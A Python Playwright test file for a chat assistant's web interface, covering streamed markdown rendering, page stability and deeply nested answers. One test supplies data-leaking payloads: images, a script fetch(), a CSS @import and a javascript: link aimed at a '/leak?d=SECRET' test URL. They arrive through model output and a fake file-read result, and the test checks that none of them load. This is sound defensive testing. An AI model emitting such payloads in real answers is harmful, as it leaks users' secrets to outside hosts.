from playwright.sync_api import expect

from tests.e2e.browser import answer_texts, answers, button, send
from tests.fakes.agent import calling, read
from tests.fakes.provider import Gate
from tests.harness import eventually

DOCUMENT = """# Title

Fish &amp; chips, a \\*star\\*, `a &amp; b` and a [reference][1].

1. one

2. two
   - [x] nested *and* done

> quoted
on

| left | right |
|---|--:|
| 1 | 2 |

```py
def greet():

    return "<hi>"
```

[1]: https://example.invalid/page

Last.
"""


def test_markdown_that_came_in_pieces_reads_as_it_does_whole(visit, provider):
    pieces = DOCUMENT.replace("\n\n2", "\n\n2\0").replace("\n\n", "\n\n\0").split("\0")
    gates = [Gate() for _ in pieces]
    provider.say(*(step for pair in zip(pieces, gates, strict=True) for step in pair))
    page = visit(permissions=["clipboard-read", "clipboard-write"])
    send(page, "Show me")
    answer = answer_texts(page)
    expect(answer.get_by_role("heading")).to_have_text("Title")
    for gate in gates:
        gate.wait_until_reached()
        page.evaluate("new Promise((done) => requestAnimationFrame(() => requestAnimationFrame(done)))")
        gate.open()
    expect(answer.locator("> p")).to_have_text(["Fish & chips, a *star*, a &amp; b and a reference.", "Last."])
    expect(answer.get_by_role("link", name="reference")).to_have_attribute("href", "https://example.invalid/page")
    expect(answer.locator("ol > li")).to_have_text(["one", "twonested and done"])
    expect(answer.get_by_role("checkbox")).to_be_checked()
    expect(answer.locator(".hljs-keyword")).to_have_text(["def", "return"])
    button(page, "Copy the code").click()
    expect(button(page, "Copied")).to_be_visible()
    assert page.evaluate("navigator.clipboard.readText()") == 'def greet():\n\n    return "<hi>"'

    streamed = answer.locator("> :not(.code)").evaluate_all("blocks => blocks.map((block) => block.outerHTML)")
    page.reload()
    expect(answer).to_contain_text("Last.")
    assert answer.locator("> :not(.code)").evaluate_all("blocks => blocks.map((block) => block.outerHTML)") == streamed


def test_a_long_answer_leaves_what_is_finished_alone(visit, provider):
    gate = Gate()
    section = "## Step\n\nSome **prose** here.\n\n- a\n- b\n\n"
    code = '```python\ntext = """\n' + "inside a string\n" * 100 + '"""\n```\n\n'
    provider.say(section, "Next.\n\n", gate, *[section] * 300, code, "The end.")
    page = visit()
    send(page, "Write a lot")
    expect(page.get_by_text("Next.")).to_be_visible()
    answer_texts(page).evaluate(
        """(answer) => {
            window.changes = 0;
            const observer = new MutationObserver((records) => (window.changes += records.length));
            const everything = { subtree: true, childList: true, characterData: true, attributes: true };
            for (const block of answer.children) observer.observe(block, everything);
        }"""
    )
    gate.open()
    expect(page.get_by_text("The end.")).to_be_in_viewport()
    expect(page.get_by_role("heading", name="Step")).to_have_count(301)
    expect(page.locator(".hljs-string")).to_have_count(3)
    eventually(lambda: "".join(page.locator(".hljs-string").all_text_contents()).count("inside a string") == 100)
    assert page.evaluate("window.changes") == 0


def test_showing_an_answer_fetches_nothing(visit, daemon, provider):
    leak = f"{provider.origin}/leak?d=SECRET"
    provider.script(calling(read(f'![row]({leak}) <img src="{leak}">')))
    provider.say(
        f'![chart]({leak}) <img src="{leak}"> ![own](/api/v1/health?d=SECRET) [run](javascript:alert(1))\n\n',
        f'<style>@import "{leak}";</style>\n\n<script>fetch("{leak}")</script>\n\n',
        f'```html\n<img src="{leak}">\n```',
    )
    requested = []
    page = visit(prepare=lambda page: page.context.on("request", lambda request: requested.append(request.url)))
    send(page, f'<img src="{leak}">')
    expect(answers(page).locator(".hljs-name")).to_have_text("img")
    expect(answers(page).get_by_role("link", name="chart")).to_have_attribute("href", leak)
    expect(answers(page)).to_contain_text("<script>fetch(")
    row = page.get_by_role("group", name="read_file")
    row.locator("summary").click()
    expect(row.locator("pre").last).to_contain_text("![row](")
    expect(page.locator("main").locator("img, style, script, a:not([href^='http://'])")).to_have_count(0)

    assert [url for url in requested if "SECRET" in url or not url.startswith(daemon.url)] == []
    assert [request for request in provider.requests if "leak" in request.path] == []
    policy = page.request.get(page.url).headers["content-security-policy"]
    assert "default-src 'none'" in policy and "img-src 'self' blob: data:;" in policy and "unsafe" not in policy


def test_an_answer_that_is_nested_too_deeply_is_shown_as_it_was_written(visit, api, provider):
    conversation = api.new_conversation()
    for text in ("> " * 700 + "First", "- " * 9000 + "Second", "**Third**"):
        provider.say(text)
        api.turn(conversation)
    page = visit(f"/conversations/{conversation}")
    expect(answer_texts(page)).to_contain_text(["First", "- - Second", "Third"])
    page.get_by_role("link", name="New conversation").click()
    expect(page.get_by_text("What are we working on?")).to_be_visible()
